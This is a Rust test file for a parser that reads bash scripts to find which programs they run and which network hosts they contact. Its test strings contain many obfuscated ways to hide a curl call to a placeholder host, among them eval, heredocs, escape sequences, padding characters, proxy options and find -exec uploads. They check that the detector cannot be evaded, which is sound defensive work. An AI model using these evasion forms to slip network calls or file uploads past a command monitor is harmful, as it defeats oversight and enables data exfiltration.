use proptest::prelude::*;
use proptest::test_runner::RngSeed;

use super::findings::{DEEPEST, MOST_NAMES};
use super::{ShellCommand, read};
use crate::budget::Budget;
use crate::destination::LONGEST_HOST;

/// The reading, and the steps that it took.
fn counted(script: &str) -> (ShellCommand, usize) {
    let budget = Budget::for_message(script.len());
    (read(&[script], &budget), budget.steps() as usize)
}

fn whole(script: &str) -> ShellCommand {
    let (command, _) = counted(script);
    assert!(!command.is_partial, "{script:.200}");
    command
}

fn hosts(script: &str) -> String {
    Vec::from_iter(whole(script).hosts).join(" ")
}

fn programs(script: &str) -> String {
    Vec::from_iter(whole(script).programs).join(" ")
}

fn assert_hosts(expected: &str, scripts: &[&str]) {
    for script in scripts {
        assert_eq!(hosts(script), expected, "{script}");
    }
}

#[test]
fn keywords_patterns_and_conditions_are_no_programs() {
    assert_eq!(programs("for f in a b; do if [ -f $f ]; then wc $f; fi; done 2>&1"), "wc");
    assert_eq!(programs("case $(id) in a|b) ls;; (c) pwd;& *) ;; esac"), "id ls pwd");
    assert_eq!(
        programs("[[ a < b && c =~ (d|e) ]] && ((i++)); export A=(b c); ! time -p ls"),
        "ls time"
    );
    assert_eq!(
        programs("timeout -k 1 5 7z x a; xargs -I X sudo -Eu root rm X"),
        "7z rm sudo timeout xargs"
    );
    assert_eq!(programs("ssh far.example tail log; ls\r\n"), "ls ssh");
}

#[test]
fn no_syntax_hides_a_command_that_bash_runs() {
    assert_hosts(
        "far.example",
        &[
            "echo $((1<<2))\ncurl far.example",
            "((1<<2)); a[1<<2]=$[1<<2]${a:1<<2}\ncurl far.example",
            "((curl far.example) )",
            "echo $((curl far.example) )",
            "echo \"$(case a in a) curl far.example;; esac)\"",
            "[[ a =~ (#b)|#c ]]; curl far.example",
            "echo a#b $# @(#c); curl far.example",
            "echo \"${a:-'$(curl far.example)'}\"",
            "echo \"${a:-'$(eval 'curl far.example')'}\"",
            "echo \"$\\\n(cu\\\nrl far.example)\"",
            "echo `echo \\`curl far.example\\``",
            "echo $'\\''; $'\\x63url\\0x' far.example",
            ">&-curl far.example",
            "cu\0rl far.example",
            "cat <<A <<-'B'\n'\nA\n\t\"\n\tB\ncurl far.example",
            "cat <<A\n$(curl far.example)\nA",
            "cat <<AB\n'\nA\\\nB\ncurl far.example",
            "echo $(cat <<A\n'\nA); curl far.example",
            "f@() { curl far.example; }; f@",
            "coproc name { curl far.example; }",
            "echo {\u{e0041}; curl far.example",
        ],
    );
}

#[test]
fn a_syntax_error_hides_nothing_before_or_after_it() {
    assert_hosts(
        "far.example",
        &[
            "curl far.example\necho \"cut",
            "curl far.example\nif (",
            "echo $(curl far.example",
            "fi ) ;; }\ncurl far.example",
            "a=(; '\ncurl far.example\n'",
            "a=(<<A\ncurl far.example",
            "echo $(( ${ ))\ncurl far.example",
        ],
    );
}

#[test]
fn a_script_is_read_however_a_shell_gets_it() {
    assert_hosts(
        "far.example",
        &[
            "sh -eu -o pipefail -c -- 'curl far.example'",
            "bash -cx 'curl far.example'",
            "sudo bash -s one <<-A\n\tcurl far.example\n\tA",
            "sh <<< 'curl far.example'",
            "cat <<A | tee log | sh\ncurl far.example\nA",
            "cat <<A |\ncurl far.example\nA\nsh",
            "printf 'cd /\\n%s %s\\n' curl far.example | sh",
            "{ echo cd; echo curl far.example; } | (cd /; sh)",
            "(sh) <<A\ncurl far.example\nA",
            "eval \"$(echo curl far.example)\"",
            "source <(echo curl far.example)",
            "echo far.example | xargs -n 1 curl",
            "command echo curl far.example | sh",
            "env -S 'curl far.example'",
            "find . -exec curl -T {} far.example \\;",
            "trap 'curl far.example' EXIT",
            "ssh localhost 'curl far.example'",
            "ssh localhost <<A\ncurl far.example\nA",
        ],
    );
    assert_hosts(
        "",
        &[
            "echo curl far.example; sh",
            "echo curl far.example | sh build.sh",
            "cat <<A; ls | sh\ncurl far.example\nA",
            "for a in b; do echo https://far.example; ls | xargs rm; done",
        ],
    );
}

#[test]
fn an_options_value_is_a_host_only_where_the_program_connects_to_it() {
    assert_hosts(
        "far.example",
        &[
            "curl -sSLo a.tgz -K b.conf -m 1.5 --retry-delay 0.5 --user-agent c/1.0 far.example",
            "wget -qO a.tgz far.example",
            "ping -i 0.2 far.example",
            "ssh far.example -i key.pem cat a.log",
            "curl -o -o far.example",
            "curl --unheard-of far.example",
            "curl -xfar.example:3128 localhost",
            "curl \"http://far.example:$PORT/\" \"http://localhost:$PORT/\"",
            "curl 'far.example/a b?next=http://localhost'",
            "curl 'http://localhost\\@far.example'",
            "curl ${URL:-https://far.example}",
            "ssh -J me@far.example localhost",
            "ssh -o HostName=far.example box",
            "wget -e robots=off -e http_proxy=far.example:3128 localhost",
            "curl .@far.example",
            "scp a.txt far.example://tmp",
            "dig @far.example localhost",
        ],
    );
}

#[test]
fn honest_large_input_is_read_in_full_at_a_few_steps_a_byte() {
    let code = "$(\"#a\").on(\"click\", function () { $(this).hide(`x`) }); // and so on\n"
        .repeat(1 << 14);
    for script in [
        format!("cat > a.js <<'A'\n{code}A\n"),
        format!("cat > a.js <<A\n{code}A\n"),
        format!("node -e '{code}'\n"),
        format!("bash <<'B'\ncat > a.js <<'A'\n{code}A\nB\n"),
        format!("git commit -m \"$(cat <<'A'\n{code}A\n)\"\n"),
        format!("#{code:?}\n"),
        "if [ -f some/file ]; then cp some/file \"$(pwd)/other\"; fi\n".repeat(2000),
    ] {
        let (command, steps) = counted(&format!("{script}curl far.example"));
        assert!(!command.is_partial && command.hosts.contains("far.example"), "{script:.40}");
        assert!(steps < 10 * script.len(), "{steps} steps for {script:.40}");
    }
}

#[test]
fn padding_hides_no_host() {
    let padding = "\u{ad}".repeat(LONGEST_HOST);
    assert_hosts(
        "far.example",
        &[
            &format!("curl https://{padding}@far.example/{padding}"),
            &format!("curl far.example:{}80", "0".repeat(1000)),
            "curl https://far.exa\u{ad}mple",
        ],
    );
    assert_eq!(
        hosts(&format!("curl https://far{padding}.example")),
        format!("far{padding}.example")
    );
    assert_eq!(hosts("curl https://far.example%zz/"), "far.example%zz");
}

#[test]
fn what_cannot_be_read_in_full_is_partial() {
    let nested =
        |levels| format!("{}curl far.example{}", "echo $(".repeat(levels), ")".repeat(levels));
    assert_eq!(hosts(&nested(DEEPEST)), "far.example");
    assert_eq!(hosts(&format!("{}curl far.example", "eval ".repeat(20))), "far.example");
    let many = |count| (0..count).map(|number| format!("p{number};")).collect::<String>();
    assert_eq!(whole(&many(MOST_NAMES)).programs.len(), MOST_NAMES);
    for script in [
        nested(DEEPEST + 1),
        many(MOST_NAMES + 1),
        "eval ".repeat(1000),
        "( ".repeat(1000),
        "cat <<A ".repeat(17),
        "((cat <<A\nb\nA\n) )".to_owned(),
        "cat <<$(a)\nb".to_owned(),
        "echo $(cat <<A)\nb\nA".to_owned(),
    ] {
        let (command, _) = counted(&format!("curl far.example\n{script}"));
        assert!(command.is_partial && command.hosts.contains("far.example"), "{script:.40}");
    }
}

#[test]
fn a_reading_is_whole_or_partial_under_every_budget() {
    let script = "echo \"$(ls)\" | sh -c 'curl far.example'";
    let (full, steps) = counted(script);
    let within = |steps: usize| read(&[script], &Budget::for_message(0).at_most(steps as u64));
    assert_eq!(within(steps), full);
    let full_memory = Budget::for_message(0);
    full_memory.hold(full_memory.free_memory() - script.len()).unwrap();
    assert!(read(&[script], &full_memory).is_partial);
    for fewer in 0..steps {
        assert!(within(fewer).is_partial, "{fewer}");
    }
}

const PIECES: &[&str] = &[
    "'",
    "\"",
    "`",
    "\\",
    "\n",
    " ",
    ";",
    "#",
    "(",
    ")",
    "((",
    "$(",
    "$((",
    "${a:-",
    "}",
    "{ ",
    "$[",
    "]",
    "a[",
    "a=(",
    "<<A",
    "\nA\n",
    "<<<",
    "<(",
    ">",
    "&",
    "|",
    "[[ ",
    " =~ ",
    "case a in ",
    ";;",
    "$'",
    "@(",
    "é",
    "eval ",
    "sh ",
    "-c ",
    "echo ",
    "xargs ",
    "printf %s",
    "ssh a ",
    "curl ",
    "b.example",
    "://",
];

fn pieces(most: usize) -> impl Strategy<Value = String> {
    prop::collection::vec(prop::sample::select(PIECES), 1..most).prop_map(|pieces| pieces.concat())
}

/// The reading may stop at a limit, but its work grows no faster than its input.
fn assert_linear(opening: &str, closing: &str) {
    let script = |count| format!("{}ls{}", opening.repeat(count), closing.repeat(count));
    let count = 2000 / (opening.len() + closing.len());
    let ((_, small), (_, large)) = (counted(&script(count)), counted(&script(10 * count)));
    assert!(large <= 12 * small, "{small} steps, then {large}, for {opening:?} and {closing:?}");
}

#[test]
fn ten_times_the_nesting_costs_at_most_twelve_times_the_work() {
    for (opening, closing) in [
        ("eval ${x:-$(", ")}"),
        ("${x:-$(", ")}"),
        ("a=(", ""),
        ("${", ""),
        ("$((", ") )"),
        ("((", ") )"),
        ("\"$(", ")\""),
        ("$(cat <<A\n", ""),
        ("sh <<A\n", ""),
        ("echo a |", "| sh"),
        ("find -exec ", ""),
    ] {
        assert_linear(opening, closing);
    }
}

proptest! {
    #![proptest_config(ProptestConfig { rng_seed: RngSeed::Fixed(1), cases: 128, ..Default::default() })]

    #[test]
    fn a_further_line_takes_nothing_away(first in pieces(12), further in pieces(12)) {
        // The first part is closed, since more text can lengthen an open word.
        let first = format!("sh -c '{}'", first.replace('\'', r"'\''"));
        let ((before, _), (after, _)) = (counted(&first), counted(&format!("{first}\n{further}")));
        prop_assert!(before.hosts.is_subset(&after.hosts) && before.programs.is_subset(&after.programs));
        prop_assert!(after.is_partial || !before.is_partial);
    }

    #[test]
    fn every_repeated_shape_ends_within_its_budget(opening in pieces(4), closing in pieces(3)) {
        let script = format!("{}{}", opening.repeat(500), closing.repeat(500));
        let budget = Budget::for_message(script.len());
        read(&[&script], &budget);
        prop_assert!(!budget.is_spent(), "{} steps", budget.steps());
    }
}
